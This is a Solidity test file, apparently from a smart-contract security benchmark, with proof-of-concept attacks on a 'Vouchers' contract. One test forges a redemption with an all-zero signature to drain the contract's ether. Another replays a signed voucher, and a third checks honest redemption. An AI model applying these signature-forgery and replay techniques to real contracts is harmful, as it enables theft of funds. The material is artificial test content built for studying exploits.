// SPDX-License-Identifier: MIT
pragma solidity ^0.8.13;

import "./Probata.sol";

interface Target {
    function engage(address named) external;
    function redeem(uint256 amount, uint256 serial, uint8 v, bytes32 r, bytes32 s) external;
}

contract VouchersForgery is Proof {
    function setUp() public {
        deploy("Vouchers", abi.encode(), 10 ether);
    }

    function test_forgery() public {
        expectEtherGain();
        by(OUTSIDER);
        Target(target).redeem(10 ether, 1, 27, 0, 0);
        assertHarm();
    }
}

contract VouchersReference is Proof {
    function setUp() public {
        deploy("Vouchers", abi.encode(), 10 ether);
        by(OWNER);
        Target(target).engage(BOB);
    }

    function voucher(address bearer) internal returns (bytes memory) {
        (uint8 v, bytes32 r, bytes32 s) = vm.sign(BOB_KEY, keccak256(abi.encode(target, bearer, 2 ether, 1)));
        return abi.encodeCall(Target.redeem, (2 ether, 1, v, r, s));
    }

    function test_replay() public {
        bytes memory redemption = voucher(OUTSIDER);
        expectReplay(redemption);
        by(OUTSIDER);
        send(target, 0, redemption);
        assertHarm();
    }

    function test_honest_use() public {
        (bytes memory redemption, uint256 before) = (voucher(ALICE), ALICE.balance);
        by(ALICE);
        send(target, 0, redemption);
        require(ALICE.balance == before + 2 ether);
    }
}
